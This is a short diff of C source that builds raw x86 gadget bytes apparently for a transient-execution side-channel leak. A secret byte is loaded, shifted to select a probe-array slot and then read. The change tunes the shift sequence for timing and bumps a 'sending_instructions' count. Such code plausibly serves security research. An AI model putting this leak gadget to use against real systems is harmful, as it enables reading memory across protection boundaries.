@@ -16,7 +16,8 @@
 #define STORE_HARMLESS	0x48, 0x89, 0x0f		/* mov [rdi], rcx */
 #define LOAD_SOURCE	0x48, 0x8b, 0x36		/* mov rsi, [rsi] */
 #define LOAD_BYTE	0x0f, 0xb6, 0x06		/* movzx eax, byte [rsi] */
-#define PICK_SLOT	0xc1, 0xe0, SLOT_SHIFT		/* shl eax, SLOT_SHIFT */
+/* On some cores a shift waits for the old flags. The addition replaces the trigger's slow ones. */
+#define PICK_SLOT	0x01, 0xc0, 0xc1, 0xe0, SLOT_SHIFT - 1	/* add eax, eax; shl eax */
 #define LOAD_SLOT	0x0f, 0xb6, 0x04, 0x02		/* movzx eax, byte [rdx + rax] */
 #define RET		0xc3
 
@@ -36,7 +37,7 @@ static const struct instruction {
 
 enum { STEP = 12, MAX_GADGETS = 256, FIXED_BYTES = 32 };
 
-const unsigned int sending_instructions = 3;
+const unsigned int sending_instructions = 4;
 const unsigned int code_step_bytes = STEP;
 
 static uint8_t *buffer;
